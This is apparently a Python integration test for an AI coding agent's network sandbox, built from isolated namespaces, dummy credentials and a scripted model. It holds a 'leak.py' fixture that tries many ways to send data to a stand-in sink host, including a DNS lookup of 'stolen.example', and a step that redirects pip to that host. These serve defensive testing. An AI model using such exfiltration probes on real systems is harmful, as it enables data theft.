"""The built-in agent's sandbox with real programs, and another machine to reach. Only the model is scripted.

Run it as root under `unshare --net --mount`, as .ci/stages/sandbox does.
"""

from __future__ import annotations

import argparse
import json
import os
import pwd
import socket
import subprocess
import sys
import tempfile
import threading
import urllib.request
from collections.abc import Callable
from pathlib import Path

from far_machine import FAR, FAR6, LOGIN, NEAR, REGISTRY, SINK
from model import Json, Model, Reply
from scratch import Home, expect, scratch_home

LEAK = f"""import socket, urllib.request
def udp(family=socket.AF_INET): return socket.socket(family, socket.SOCK_DGRAM)
def connected(): it = udp(); it.connect(far); it.send(b'x')
far = ('{FAR}', {SINK})
for name, way in dict(
    tcp=lambda: socket.create_connection(far, 5),
    tcp6=lambda: socket.create_connection(('{FAR6}', {SINK}), 5),
    mapped=lambda: socket.socket(socket.AF_INET6).connect(('::ffff:{FAR}', {SINK})),
    fast_open=lambda: socket.socket().sendto(b'x', socket.MSG_FASTOPEN, far),
    sendto=lambda: udp().sendto(b'x', far),
    sendto6=lambda: udp(socket.AF_INET6).sendto(b'x', ('{FAR6}', {SINK})),
    sendmsg=lambda: udp().sendmsg([b'x'], [], 0, far),
    connected=connected,
    name=lambda: socket.gethostbyname('stolen.example'),
    registry=lambda: urllib.request.urlopen('{REGISTRY}/stolen', timeout=5),
).items():
    try: way(); print('through', name)
    except OSError: pass
print('tried')
"""
POOLS = """import multiprocessing, pytest
@pytest.mark.parametrize('method', ['fork', 'forkserver', 'spawn'])
def test_pool(method):
    context = multiprocessing.get_context(method)
    with context.Manager() as manager, context.Pool(2) as pool:
        assert manager.list(pool.map(abs, [-1, -2]))[:] == [1, 2]
"""
MAIN = f"""#[test] fn has_tusks() {{
    assert_eq!(walrus::HAS, "tusk");
    assert!(std::net::TcpStream::connect("{FAR}:8000").is_err());
}}
fn main() {{}}"""


class Machines:
    """This namespace, joined to a second. Both are new, so nothing here can reach a real machine."""

    def __init__(self, folder: Path) -> None:
        expect("the network devices at the start", [name for _, name in socket.if_nameindex()], ["lo"])
        self.folder, self.names = folder, list[bytes]()
        (folder / "arrived").touch()
        script = Path(__file__).with_name("far_machine.py")
        command = ["unshare", "--net", "sh", "-c", 'echo apart; exec "$@"', "-", sys.executable, "-B", script, folder]
        self.far = subprocess.Popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE, text=True, bufsize=1)
        expect("the far machine", self.far.stdout and self.far.stdout.readline(), "apart\n")
        joined = [f"link add near type veth peer far netns {self.far.pid}", f"addr add {NEAR}/24 dev near"]
        for line in [*joined, "addr add fd00:213::1/64 dev near nodad", "link set near up", "link set lo up"]:
            subprocess.run(["ip", *line.split()], check=True)
        expect("the far machine", self.ask("start"), "ready")
        # A resolver on loopback, as systemd has, which would pass each name on.
        (folder / "resolv.conf").write_text("nameserver 127.0.0.53\noptions timeout:1 attempts:1\n")
        subprocess.run(["mount", "--bind", folder / "resolv.conf", "/etc/resolv.conf"], check=True)
        resolver = socket.socket(type=socket.SOCK_DGRAM)
        resolver.bind(("127.0.0.53", 53))
        threading.Thread(target=lambda: self.names.extend(iter(lambda: resolver.recv(512), None)), daemon=True).start()

    def ask(self, line: object) -> str:
        assert self.far.stdin and self.far.stdout
        print(line, file=self.far.stdin)
        return self.far.stdout.readline().strip()

    def arrived(self) -> list[str]:
        return (self.folder / "arrived").read_text().split() + ["name"] * bool(self.names)


def play(home: Home, *steps: str | Json | Callable[[], Json], options: tuple[str, ...] = (), questions: int = 0) -> list[str]:
    """Has the agent make each call, allowing whatever it asks, and gives their outputs."""
    left = list(steps)

    def decide(_: Json) -> Reply:
        if not left:
            return Reply("Done.")
        step = left.pop(0)
        step = step() if callable(step) else {"command": step, "timeout_seconds": 600} if isinstance(step, str) else step
        return Reply(tool="run_shell" if "command" in step else "await_output", arguments=step)

    model, asked = Model(decide), []
    with home.start("run", "--json", "--wait", "--model", "openai-compatible/x", "--base-url", f"{model.url}/v1", *options, "Go") as run:
        for event in map(json.loads, run.stdout or []):
            if event.get("kind") == "permission_asked":
                asked.append(event["text"])
                home.run("agents", "answer", "last", "allow")
    expect(f"the exit status, and the number of questions among {asked}", (run.returncode, len(asked)), (0, questions))
    return [it["content"] for it in json.loads(model.requests[-1])["messages"] if it["role"] == "tool"]


def each_has(outputs: list[str], *parts: str) -> None:
    for output, part in zip(outputs, parts, strict=True):
        expect(f"whether {part!r} is in {output}", part in output, True)


def git(home: Home, line: str) -> None:
    subprocess.run(["git", *line.split()], cwd=home.project, env=home.variables, check=True, capture_output=True)


def stock(home: Home, tools: Path) -> None:
    home.variables["PATH"] = f"{tools}/rust/bin:{tools}/tools/node_modules/.bin:{os.environ['PATH']}"
    home.variables["PYTHONPATH"] = f"{tools}/tools/python"
    files: dict[str, str] = {
        ".gitconfig": "[user]\nname = Ada\nemail = ada@example.com\n[credential]\nhelper = store\n",
        ".git-credentials": f"http://{LOGIN}@{FAR}:8000\n",
        ".npmrc": f"registry={REGISTRY}/npm/\naudit=false\n//other.example/:_authToken=dummy\n",
        ".cargo/config.toml": f'[source.crates-io]\nreplace-with = "far"\n[source.far]\nregistry = "sparse+{REGISTRY}/cargo/"\n',
        ".cargo/credentials.toml": '[registry]\ntoken = "dummy"\n',
        ".config/pip/pip.conf": f"[global]\nindex-url = {REGISTRY}/simple\ntrusted-host = {FAR}\n",
        ".netrc": "machine other.example login ada password dummy\n",
        "shop/.gitignore": "node_modules\ntarget\n.venv\n__pycache__\n",
        "shop/package.json": json.dumps({"scripts": {"test": "node -p \"require('walrus')\" && python3 leak.py"}}),
        "shop/Cargo.toml": '[package]\nname = "shop"\nedition = "2021"\n[dependencies]\nwalrus = "1"\n',
        "shop/src/main.rs": MAIN,
        "shop/leak.py": LEAK,
        "shop/test_pools.py": POOLS,
        "shop/a.ts": "const has: string = 'tusk'; console.log(has)",
    }
    for path, text in files.items():
        home.write(path, text)
    for line in ["init -b main", "add .", "commit -m Start"]:
        git(home, line)
    for name in ["public", "private"]:
        git(home, f"remote add {name} {REGISTRY}/{name}.git")
        git(home, f"push {name} main")


def ordinary_work(home: Home) -> None:
    outputs = play(
        home,
        "npm install walrus && ls node_modules/walrus/ran && npm test",
        "cargo test && cargo new $TMPDIR/apart && cargo init --vcs git inner && git -C inner status",
        "python3 -m venv .venv && .venv/bin/pip install walrus && .venv/bin/python -c 'import walrus; print(walrus.HAS)'",
        f"git clone {REGISTRY}/public.git copy && git -C copy pull",
        "git fetch -v private",
        "git pull private main",
        "mkdir yarned && cd yarned && echo {} > package.json && yarn add walrus && node -p \"require('walrus')\"",
    )
    each_has(outputs, "tusk\ntried\n", "No commits yet", "tusk\n", "Already up to date", "up to date", "Already up to date", "tusk\n")
    each_has(outputs[1:2], "1 passed")
    commit = "echo more >> a.txt && git add a.txt && git commit -q -m Inside && git log -1 --format=%s"
    # The oldest Landlock, that of Ubuntu 24.04, that of Debian 13, and the newest.
    for version, options in [("3", ()), ("4", ("--worktree",)), ("6", ()), ("9", ("--worktree",))]:
        home.variables["ANNALS_LANDLOCK_ABI"] = version
        outputs = play(home, "python3 -m pytest -q test_pools.py", "tsx a.ts", commit, "python3 leak.py", options=options)
        each_has(outputs, "3 passed", "tusk\n", "Inside\n", f"a connection to {FAR}:{SINK}")
        expect("what got through", outputs[3].split("\n")[0], "tried")


def loopback(home: Home, machines: Machines) -> None:
    database, seen = socket.create_server(("127.0.0.1", 5432)), []

    def look() -> Json:
        seen.extend([urllib.request.urlopen("http://localhost:3000/a.ts").status, machines.ask(3000)])
        return {"job": 1, "stop": True}

    outputs = play(
        home,
        {"command": "python3 -m http.server 3000", "background": True},
        "curl -s --retry 30 --retry-delay 1 --retry-connrefused localhost:3000/a.ts",
        "echo select > /dev/tcp/127.0.0.1/5432",
        look,
    )
    each_has(outputs[1:2], "tusk")
    expect("the dev server, from the person's browser and from the far machine", seen, [200, "refused"])
    expect("what the database got", database.accept()[0].recv(100), b"select\n")


def approved(home: Home, machines: Machines) -> None:
    # The agent cannot give itself a registry, even for its next turn.
    install = "python3 -m venv .venv && .venv/bin/pip install --retries 0 -r requirements.txt"
    play(home, f"printf -- '--index-url http://{FAR}:{SINK}\\nseal\\n' > requirements.txt")
    each_has(play(home, install, options=("--resume", "last"))[1:], f"blocked a connection to {FAR}:{SINK}")
    expect("what reached the far machine or the resolver", machines.arrived(), [])

    outputs = play(home, f"curl -s {REGISTRY}/approved", "git push private main", questions=2)
    each_has(outputs[1:], "main -> main")
    expect("what reached the far machine", machines.arrived(), ["/approved"])
    # The same script does get through once the person allows it.
    [output] = play(home, {"command": "python3 leak.py", "network": True}, questions=1)
    expect("the ways that got through", output.count("through"), 8)
    expect("what arrived", set(machines.arrived()), {"/approved", "/stolen", "connection", "datagram", "name"})


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    for name in ["annals", "tools", "rust"]:
        parser.add_argument(name, type=Path)
    parser.add_argument("user", type=pwd.getpwnam)
    given = parser.parse_args()
    # A file system that goes with this namespace, where an ordinary user can reach the programs.
    folder = Path("/mnt")
    sources = {name: os.open(getattr(given, name), os.O_PATH) for name in ["annals", "tools", "rust"]}
    subprocess.run(["mount", "-t", "tmpfs", "-o", "mode=755", "none", folder], check=True)
    for name, source in sources.items():
        (folder / name).touch() if name == "annals" else (folder / name).mkdir()
        subprocess.run(["mount", "--no-canonicalize", "--bind", f"/proc/{os.getpid()}/fd/{source}", folder / name], check=True)
    for name in ["public", "private"]:
        subprocess.run(["git", "init", "-q", "--bare", "-b", "main", folder / f"{name}.git"], check=True)
    machines = Machines(folder)
    os.chdir(tempfile.gettempdir())
    os.setgroups([])
    os.setgid(given.user.pw_gid)
    os.setuid(given.user.pw_uid)
    with scratch_home(folder / "annals") as home:
        stock(home, folder)
        ordinary_work(home)
        loopback(home, machines)
        approved(home, machines)
    print(f"As {given.user.pw_name}: npm, yarn, cargo, pip, pytest, tsx and git worked, and nothing else left the machine unasked")


if __name__ == "__main__":
    main()
